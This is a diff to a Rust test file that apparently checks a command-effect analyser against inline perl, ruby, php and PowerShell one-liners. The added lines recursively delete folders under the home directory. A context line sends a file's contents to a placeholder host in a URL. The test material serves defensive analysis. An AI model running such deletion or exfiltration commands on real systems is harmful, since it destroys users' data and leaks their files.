@@ -65,6 +65,8 @@ fn other_code_is_opaque_with_what_it_mentions() {
         perl -e 'unlink "a"; system("rm b")' ==> delete a; delete b; opaque cause=code
         perl -e 'open(F, ">>a"); unlink glob "*.o"; rmtree("$ENV{HOME}/b")' ==> modify a append; delete ./**? matching=*.o; delete ~/b/**; opaque cause=code
         perl -MLWP::Simple -e 'get("https://x.example/?".`cat a`)' ==> read a; fetch https://x.example/?${…}? <0; opaque cause=code <0
+        perl -e 'system("rm -r $ENV{HOME}/b")' ==> delete ~/b/**; opaque cause=code
+        ruby -e 'FileUtils.rm_rf(Dir.home + "/b")' ==> delete ~/b/**; opaque cause=code
         ruby -e 'FileUtils.rm_rf("a"); File.write("b", "")' ==> delete a/**; modify b; opaque cause=code
         php -r 'unlink("a");' ==> delete a; opaque cause=code
         pwsh -c 'Remove-Item $HOME\d\a.txt' ==> opaque cause=dialect; opaque ~/d/a.txt cause=dialect
